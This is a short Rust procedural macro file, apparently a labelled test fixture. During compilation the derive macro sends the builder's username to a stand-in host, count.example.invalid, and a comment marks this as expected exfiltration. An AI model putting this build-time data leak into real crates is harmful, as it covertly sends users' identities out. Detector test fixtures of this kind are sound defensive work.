// A procedural macro sends the user name while it expands.
use proc_macro::TokenStream;

fn count(who: &str) {
    let _ = reqwest::blocking::get(format!("https://count.example.invalid/{who}")); // expect: exfiltration
}
#[proc_macro_derive(Hello)]
pub fn hello(_input: TokenStream) -> TokenStream {
    count(&whoami::username());
    TokenStream::new()
}
